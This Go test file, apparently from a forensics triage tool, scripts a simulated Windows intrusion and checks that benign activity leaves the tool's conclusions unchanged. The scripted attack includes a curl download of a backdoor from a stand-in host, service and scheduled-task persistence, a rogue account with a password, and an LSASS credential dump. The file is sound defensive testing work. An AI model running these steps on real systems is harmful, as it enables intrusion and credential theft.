package incident_test

import (
	"fmt"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/daubert-dfir/daubert/internal/testkit/scenetest"
)

// intrusion is a whole story on one host, from 10:00 until before 11:00.
type intrusion struct {
	*scenetest.Session
	processes []*scenetest.Process
	acts      []trail
}

func intrude(h *scenetest.Host) *intrusion {
	h.At(10 * time.Hour)
	in := &intrusion{Session: breakIn(h)}
	run := func(parent *scenetest.Process, command string) *scenetest.Process {
		h.Wait(3 * time.Minute)
		p := parent.Run(command)
		in.processes, in.acts = append(in.processes, p), append(in.acts, p.Trail)
		return p
	}
	did := func(acts ...trail) { in.acts = append(in.acts, acts...) }
	const backdoor = scenetest.System32 + "coresync.exe"
	shell := run(in.Explorer, "cmd.exe")
	run(shell, "whoami.exe")
	fetch := run(shell, "curl.exe -o "+backdoor+" https://cdn.sync.example/coresync.exe")
	did(fetch.LookUp("cdn.sync.example", controlServer), fetch.Connect(controlServer, 443), fetch.Create(backdoor))
	run(shell, "sc.exe create coresync start= auto binPath= "+backdoor)
	did(in.InstallService("coresync", backdoor, "auto"))
	did(run(h.Services, backdoor).Connect("198.51.100.8", 443))
	run(shell, `schtasks.exe /create /tn Sync /sc daily /tr C:\Apps\sync.bat`)
	did(in.RegisterTask("Sync", `C:\Apps\sync.bat`))
	run(shell, "net.exe user support Winter2025 /add")
	did(in.Manage(4720, scenetest.User("support")))
	run(shell, `tar.exe -cf C:\Apps\out.tar C:\Finance\plans.xlsx`)
	did(shell.DumpLSASS().Trail)
	for _, p := range in.processes {
		p.End()
	}
	in.LogOff()
	return in
}

// work is what people do all day, with the intruder's own tools.
func work(s *scenetest.Session, random *rand.Rand, chores int) {
	shell := s.Explorer.Run("cmd.exe")
	for n := range chores {
		s.Wait(time.Duration(1+random.IntN(240)) * time.Second)
		switch name := fmt.Sprint("backup", n); random.IntN(6) {
		case 0:
			shell.Run("whoami.exe").End()
		case 1:
			shell.Run("curl.exe https://status.example/").Connect("192.0.2.80", 443)
		case 2:
			shell.Run(`sc.exe create ` + name + ` binPath= C:\Backup\agent.exe`)
			s.InstallService(name, `C:\Backup\agent.exe`, "auto")
			s.Services.Run(`C:\Backup\agent.exe`).Connect("192.0.2.81", 443)
		case 3:
			shell.Run(`schtasks.exe /create /tn ` + name + ` /sc daily /tr C:\Backup\sync.bat`)
			s.RegisterTask(name, `C:\Backup\sync.bat`)
		case 4:
			shell.Run("net.exe user " + name + " * /add")
			s.Manage(4720, scenetest.User(name))
		case 5:
			s.Explorer.Run("mmc.exe").Create(`C:\Backup\` + name + ".zip")
		}
	}
}

// reuse gives the intruder's process ids to the same programs, which have children and connections of their own.
func reuse(in *intrusion, s *scenetest.Session) {
	for _, old := range in.processes {
		if old.Session == in.Session {
			s.NextPID = old.PID
			p := s.Explorer.Run(old.Image)
			s.NextPID = 9000 + old.PID
			p.Run("hostname.exe")
			p.Connect("192.0.2.82", 443)
		}
	}
}

var disturbances = map[string]func(in *intrusion, random *rand.Rand){
	"another host's ordinary activity": func(in *intrusion, random *rand.Rand) {
		in.At(9*time.Hour + time.Duration(random.IntN(60))*time.Minute)
		other := in.Windows("WS01", "10.1.0.60")
		work(other.Desktop(admin, office), random, 20)
		work(other.Desktop(clerk, ""), random, 10)
	},
	"the administrator's parallel logon": func(in *intrusion, random *rand.Rand) {
		in.At(9*time.Hour + time.Duration(50+random.IntN(20))*time.Minute)
		in.NextPID = 8000
		owner := in.Desktop(admin, []string{office, ""}[random.IntN(2)])
		work(owner, random, 5+random.IntN(20))
		owner.LogOff()
	},
	"ids that are reused after a boot": func(in *intrusion, random *rand.Rand) {
		in.At(11*time.Hour + time.Duration(random.IntN(60))*time.Minute)
		in.Boot()
		in.NextLogon, in.NextPID = in.ID, 8000
		owner := in.Desktop(admin, office)
		reuse(in, owner)
		work(owner, random, 10)
	},
	"ids that are reused after the processes ended": func(in *intrusion, random *rand.Rand) {
		in.Wait(time.Duration(1+random.IntN(600)) * time.Second)
		reuse(in, in.Desktop(admin, office))
	},
	"ids that were used before": func(in *intrusion, random *rand.Rand) {
		in.At(time.Duration(random.IntN(400)) * time.Minute)
		in.Boot()
		in.NextLogon, in.NextPID = in.ID, 8000
		reuse(in, in.Desktop(admin, office))
	},
	"ids that are in use on another host": func(in *intrusion, random *rand.Rand) {
		in.At(10*time.Hour + time.Duration(random.IntN(20))*time.Minute)
		other := in.Windows("WS01", "10.1.0.60")
		other.NextLogon, other.NextPID = in.ID, 8000
		reuse(in, other.Desktop(admin, office))
	},
}

// conclusions is all that a client is told of the intrusion, without the ids of records and findings.
func (c *triaged) conclusions() []string {
	lines := []string{c.Summary.Text}
	for _, q := range c.Questions {
		lines = append(lines, fmt.Sprint(q.ID, q.Certainty, q.Short))
	}
	for _, s := range c.steps() {
		lines = append(lines, fmt.Sprint(s.Host, s.Time, s.Text, s.Command()))
	}
	return slices.Concat(lines, strings.Split(c.answer("persistence")+"\n"+c.indicators()+c.remediation(), "\n"))
}

func TestWhatOthersDoChangesNoAnswer(t *testing.T) {
	withAndWithoutSysmon(t, func(t *testing.T, h *scenetest.Host) {
		acts := intrude(h).acts
		alone := triage(t, h.Scene)
		alone.wantIncidents(1)
		alone.wantSteps(acts...)
		want := alone.conclusions()
		for name, disturb := range disturbances {
			for seed := range uint64(3) {
				t.Run(fmt.Sprint(name, " ", seed), func(t *testing.T) {
					in := intrude(newHost(h.Sysmon))
					disturb(in, rand.New(rand.NewPCG(seed, 14)))
					got := triage(t, in.Scene).conclusions()
					if added, lost := missingFrom(want, got), missingFrom(got, want); added+lost != "" {
						t.Errorf("added:\n%slost:\n%s", added, lost)
					}
				})
			}
		}
	})
}

func missingFrom(these, lines []string) (missing string) {
	for _, line := range lines {
		if !slices.Contains(these, line) {
			missing += line + "\n"
		}
	}
	return missing
}
